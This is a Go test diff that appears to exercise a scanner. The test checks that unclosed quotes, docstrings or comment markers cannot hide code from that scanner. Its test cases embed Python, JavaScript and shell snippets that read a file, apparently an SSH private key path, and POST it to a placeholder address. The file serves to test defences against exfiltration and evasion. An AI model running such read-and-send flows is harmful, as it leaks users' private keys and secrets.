@@ -42,3 +42,18 @@ func TestAStrayQuoteHidesNoCode(t *testing.T) {
 		}
 	}
 }
+
+func TestAMarkThatIsNeverClosedHidesNoLaterLine(t *testing.T) {
+	for _, c := range []struct {
+		language, flow string
+		strays         []string
+	}{
+		{"python", "k = open('FILE').read()\nrequests.post('ADDRESS', data=k)", []string{"a = `", `"""`, "a = '''", "a\n```python", "`\n'''"}},
+		{"js", "const k = fs.readFileSync('FILE');\nfetch(`ADDRESS`, {method: 'POST', body: k})", []string{"a = `", "/* a"}},
+		{"sh", "k=$(cat FILE)\ncurl -d \"$k\" \"ADDRESS\"", []string{`echo "a`, `"""`}},
+	} {
+		for _, stray := range c.strays {
+			blocksOnlyWithKey(t, c.language, stray+"\n"+c.flow, "/home/a/.ssh/id_rsa", "notes.txt")
+		}
+	}
+}
